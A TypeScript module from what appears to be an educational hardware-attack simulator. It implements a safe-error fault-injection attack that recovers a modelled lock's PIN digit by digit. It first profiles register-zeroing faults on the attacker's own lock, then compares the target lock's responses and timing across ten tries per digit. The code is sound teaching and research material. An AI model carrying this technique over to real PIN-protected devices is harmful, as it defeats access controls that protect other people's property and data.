// A safe-error attack on a PIN check. A fault clears the differences that a comparison has gathered so far, and then
// it says "same" exactly if the remaining digits are right. A lock that compares twice stays shut, but raises its alarm,
// which takes a moment longer. So the PIN is read from its last digit to its first.
import { itemAt, upTo } from '../../../../../common/arrays.ts';
import type { Answer, Session, Shot } from '../../../../core/target.ts';
import { requireDevice, requireSession } from '../../../../techniques/access.ts';
import type { AttackContext } from '../../../../techniques/context.ts';
import { describeAccepted, DIGITS, isAccepted, keysOf, openLock, PIN_LENGTH } from '../../secret.ts';
import type { TimingStep } from '../../steps.ts';

/** The PIN of the attacker's own lock. It has no 0, so the zeros that are typed before a digit are all wrong. */
const OWN_PIN = '31459267';

/** Those in which a compiler keeps data. */
const REGISTERS = [...upTo(13).map((index) => `r${index}`), 'lr'];

const typedWith = (suffix: string): string => suffix.padStart(PIN_LENGTH, '0');

/** All that can be seen of an answer. */
const signOf = ({ output, cycles }: Answer): string => `${output?.[0]} after ${cycles}`;

async function answersTo(session: Session, shots: Shot[]): Promise<Answer[]> {
  const answers: Answer[] = [];
  for await (const answer of session.inject(shots)) answers.push(answer);
  return answers;
}

function tryEachDigit(session: Session, known: string, faults: string[]): Promise<Answer[]> {
  const shots = upTo(DIGITS.length).map((digit) => ({
    input: keysOf(typedWith(`${digit}${known}`)),
    faults,
  }));
  return answersTo(session, shots);
}

/** The one answer that differs from nine that are alike. */
function outlierOf(answers: Answer[]): number | null {
  const signs = answers.map(signOf);
  const alone = signs.findIndex((sign) => signs.indexOf(sign) === signs.lastIndexOf(sign));
  return new Set(signs).size === 2 && alone >= 0 ? alone : null;
}

/** For each digit from the last to the second, a fault under which that digit stands out on the attacker's own lock. */
async function* findFaults(own: Session): AsyncGenerator<string | undefined, undefined> {
  const { cycles } = await own.call(keysOf(typedWith('')));
  const faults = upTo(cycles).flatMap((cycle) => REGISTERS.map((register) => `zero:${register}@c:${cycle}`));

  function sweepWithRightDigitsFrom(position: number): Promise<Answer[]> {
    const input = keysOf(typedWith(OWN_PIN.slice(position)));
    return answersTo(
      own,
      faults.map((fault) => ({ input, faults: [fault] })),
    );
  }

  async function firstTelling(candidates: string[], position: number): Promise<string | undefined> {
    for (const fault of candidates) {
      const answers = await tryEachDigit(own, OWN_PIN.slice(position + 1), [fault]);
      if (outlierOf(answers) === Number(OWN_PIN[position])) return fault;
    }
    return undefined;
  }

  let ifWrong = await sweepWithRightDigitsFrom(PIN_LENGTH);
  for (let position = PIN_LENGTH - 1; position > 0; position--) {
    const ifRight = await sweepWithRightDigitsFrom(position);
    const candidates = faults.filter(
      (_, index) => signOf(itemAt(ifRight, index)) !== signOf(itemAt(ifWrong, index)),
    );
    yield await firstTelling(candidates, position);
    ifWrong = ifRight;
  }
}

/** How the one answer that stood out differs from the others. */
function describeOutlier(answers: Answer[], outlier: number): string {
  const { output, cycles } = itemAt(answers, outlier);
  if (output && isAccepted(output)) return 'opened';
  const extra = cycles - itemAt(answers, outlier === 0 ? 1 : 0).cycles;
  return extra > 0
    ? `stayed shut but took ${extra} modelled cycles longer, as an alarm does,`
    : 'answered otherwise';
}

function explain(position: number, answers: Answer[], fault: string | undefined): string {
  const digit = `digit ${position + 1}`;
  const outlier = outlierOf(answers);
  if (outlier !== null)
    return `With the fault ${fault}, the lock ${describeOutlier(answers, outlier)} only when ${digit} was ${outlier}.`;
  if (fault || position === 0) return `No one try at ${digit} stood out from the other nine.`;
  return `On the attacker’s own lock, no cleared register makes the answer depend on ${digit}.`;
}

const HOW =
  'Faults that cleared a comparison made the lock react to each right digit, from the last to the second. The first needed no fault.';

export async function* run({ target }: AttackContext): AsyncGenerator<TimingStep, void> {
  const session = await openLock(target, 'pin-alarm');
  const own = await requireSession(await requireDevice(target.secondDevice).open({ key: keysOf(OWN_PIN) }));
  const faults = findFaults(own);
  const findings: TimingStep['findings'] = [];
  let known = '';
  let traces = 0;

  for (let position = PIN_LENGTH - 1; position >= 0; position--) {
    // With all the other digits known, the first needs no fault.
    const { value: fault } = await faults.next();
    const isSpent = traces + DIGITS.length > target.traceCount;
    const answers = isSpent ? [] : await tryEachDigit(session, known, fault ? [fault] : []);
    const tries = answers.map(({ output, cycles }, digit) => ({
      input: typedWith(`${digit}${known}`),
      cycles,
      accepted: output !== null && isAccepted(output),
    }));
    traces += tries.length;
    const outlier = outlierOf(answers);
    if (outlier !== null) {
      known = `${outlier}${known}`;
      findings.push({ digit: position, guess: String(outlier), cycles: itemAt(tries, outlier).cycles });
    }
    const confirmed = position === 0 && tries.some(({ accepted }) => accepted);
    const explanation = isSpent ? 'The tries ran out.' : explain(position, answers, fault);
    yield {
      view: 'timing',
      position,
      known: known.padStart(PIN_LENGTH, '?'),
      tries,
      outlier,
      latest: { samples: new Float32Array(), input: new Uint8Array() },
      traces,
      findings: [...findings],
      message: null,
      key: confirmed ? keysOf(known) : null,
      confirmed,
      explanation: confirmed ? `${HOW} ${describeAccepted(known)}` : explanation,
    };
    if (outlier === null) return;
  }
}
